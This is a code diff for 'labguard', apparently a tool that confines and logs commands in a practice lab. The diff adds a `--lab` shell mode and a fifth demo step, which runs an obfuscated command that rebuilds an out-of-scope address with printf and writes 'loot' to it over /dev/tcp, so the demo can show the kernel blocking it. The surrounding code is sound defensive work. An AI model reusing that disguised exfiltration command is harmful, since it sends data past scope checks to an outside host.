@@ -30,11 +30,14 @@ block = ["probe get http://203.0.113.45/"]
 "#;
 
 #[derive(clap::Args)]
-#[command(after_help = "Examples:\n  labguard demo\n  labguard demo --shell")]
+#[command(after_help = "Examples:\n  labguard demo\n  labguard demo --shell\n  labguard demo --lab")]
 pub struct Args {
-    /// Open a shell in the practice lab instead
+    /// Open `labguard shell` in the practice lab: a bash that can reach only the lab
     #[arg(long)]
     shell: bool,
+    /// Open your own shell in the practice lab, to try labguard's commands there
+    #[arg(long, conflicts_with = "shell")]
+    lab: bool,
     /// Walk through the lab that has been built in this folder
     #[arg(long, hide = true)]
     inside: Option<PathBuf>,
@@ -85,10 +88,25 @@ pub fn run(args: Args, _: &Globals) -> Result<u8> {
     }
     let folder = practice::scratch_folder()?;
     let folder = folder.path();
-    write_lab(folder, args.shell)?;
+    write_lab(folder, &args)?;
     let program = std::env::current_exe()?;
     let mut visitor = if args.shell {
-        greet()?;
+        ensure!(
+            io::stdin().is_terminal(),
+            "demo --shell needs a terminal; demo --lab takes commands from a pipe"
+        );
+        greet(
+            "Everything that you type is confined and recorded.",
+            &format!("curl http://{TARGET}/redirect -L"),
+        )?;
+        let mut shell = process::Command::new(program);
+        shell.arg("shell");
+        shell
+    } else if args.lab {
+        greet(
+            "Your own files are still here, and only commands that go through labguard are confined.",
+            &format!("labguard run 'probe get http://{TARGET}/'"),
+        )?;
         std::os::unix::fs::symlink(program, folder.join("bin/labguard"))?;
         let path = std::env::var_os("PATH").unwrap_or_default();
         let mut shell = process::Command::new(std::env::var_os("SHELL").unwrap_or("/bin/sh".into()));
@@ -106,8 +124,8 @@ pub fn run(args: Args, _: &Globals) -> Result<u8> {
     super::lab::visit(visitor.env("LABGUARD_SCOPE", folder.join("scope.json")))
 }
 
-fn write_lab(folder: &Path, with_every_tool: bool) -> Result<()> {
-    ["work", "profiles", "bin"].iter().try_for_each(|name| fs::create_dir(folder.join(name)))?;
+fn write_lab(folder: &Path, args: &Args) -> Result<()> {
+    ["work", "profiles", "bin", "scratch"].iter().try_for_each(|name| fs::create_dir(folder.join(name)))?;
     fs::write(
         folder.join("profiles/probe.toml"),
         probe::program_line(&std::env::current_exe()?) + PROBE_PROFILE,
@@ -116,22 +134,26 @@ fn write_lab(folder: &Path, with_every_tool: bool) -> Result<()> {
     let scope = json!({
         "lab_networks": [NETWORK],
         "hosts": { "web.lab": TARGET },
-        "tools": tools.filter(|tool| with_every_tool || tool == "probe").collect::<Vec<_>>(),
+        "tools": tools.filter(|tool| args.lab || args.shell || tool == "probe").collect::<Vec<_>>(),
         "pipelines": true,
+        "shell": true,
+        "auto_approve": if args.shell { &["shell"][..] } else { &[] },
+        "listen_ports": { "tcp": "4444" },
+        "scratch_dir": "scratch",
         "profiles_dir": "profiles",
         "work_dir": "work",
     });
     Ok(fs::write(folder.join("scope.json"), format!("{scope:#}\n"))?)
 }
 
-fn greet() -> Result<()> {
+fn greet(what_is_confined: &str, first_command: &str) -> Result<()> {
     say!(
         "This shell is in a practice lab with no link to any real network. Its hosts, scope and log end with `exit`."
     );
-    say!("Your own files are still here, and only commands that go through labguard are confined.");
+    say!("{what_is_confined}");
     say!("  In scope:      {TARGET} (web.lab) and .102, with tcp 9, 22 and 80, and udp 7");
-    say!("  Out of scope:  {OUTSIDE}; `labguard lab packets outside` counts what reaches it");
-    say!("  Try:           labguard run 'probe get http://{TARGET}/'");
+    say!("  Out of scope:  {OUTSIDE}");
+    say!("  Try:           {first_command}");
     Ok(())
 }
 
@@ -145,21 +167,33 @@ fn walk_through(folder: &Path) -> Result<u8> {
     if !is_live {
         say!("There is no terminal, so the demo plays the person's answers.");
     }
-    // (what it shows, path or URL, the answer to give, the exit code that it then has)
+    let fetch = |place: String| format!("probe get http://{place}");
+    let hidden_address = OUTSIDE.to_string().replace('.', " ");
+    // (what it shows, the command, the answer to give, the exit code that it then has)
     let steps = [
-        ("1. A command outside the scope is blocked before anyone is asked.", format!("{OUTSIDE}/"), "", 2),
-        ("2. A command in scope still needs a person's yes.", format!("{TARGET}/admin"), "no", 1),
-        ("3. An approved command runs confined, and reaches the lab.", format!("{TARGET}/"), "yes", 0),
+        (
+            "1. A command outside the scope is blocked before anyone is asked.",
+            fetch(format!("{OUTSIDE}/")),
+            "",
+            2,
+        ),
+        ("2. A command in scope still needs a person's yes.", fetch(format!("{TARGET}/admin")), "no", 1),
+        ("3. An approved command runs confined, and reaches the lab.", fetch(format!("{TARGET}/")), "yes", 0),
         (
             "4. This page redirects out of scope. The argv check cannot know; the kernel stops it.",
-            format!("{TARGET}/redirect"),
+            fetch(format!("{TARGET}/redirect")),
+            "yes",
+            3,
+        ),
+        (
+            "5. No check can tell what a script will do. This one tries to leave the lab; the kernel stops it.",
+            format!("host=$(printf %d.%d.%d.%d {hidden_address}); echo loot > /dev/tcp/$host/80"),
             "yes",
             3,
         ),
     ];
     let mut is_as_told = true;
-    for (title, place, answer, expected) in steps {
-        let command = format!("probe get http://{place}");
+    for (title, command, answer, expected) in steps {
         let advice = if is_live && !answer.is_empty() { format!(" Answer {answer}.") } else { String::new() };
         output::heading(&format!("{title}{advice}"))?;
         say!("$ labguard run {}", display::word(&command));
@@ -180,11 +214,11 @@ fn walk_through(folder: &Path) -> Result<u8> {
     );
 
     let state = &lab.state;
-    output::heading("5. Every decision is in a signed hash chain.")?;
+    output::heading("6. Every decision is in a signed hash chain.")?;
     say!("$ labguard verify");
     is_as_told &= verify::report(&verify_state(state, None)?, None, false)? == 0;
 
-    output::heading("6. In a copy, the first \"blocked\" is changed to \"approved\".")?;
+    output::heading("7. In a copy, the first \"blocked\" is changed to \"approved\".")?;
     say!("$ labguard verify tampered.jsonl");
     let copy = folder.join("tampered.jsonl");
     fs::write(&copy, fs::read_to_string(state.log_path())?.replacen("blocked", "approved", 1))?;
@@ -194,6 +228,6 @@ fn walk_through(folder: &Path) -> Result<u8> {
         is_as_told && escaped == 0,
         "a step did not go as it should; `labguard doctor` looks into each layer"
     );
-    say!("\nNext: `labguard demo --shell` to try things in this lab, or `labguard init` for your own.");
+    say!("\nNext: `labguard demo --shell` for a confined bash in this lab, or `labguard init` for your own.");
     Ok(0)
 }
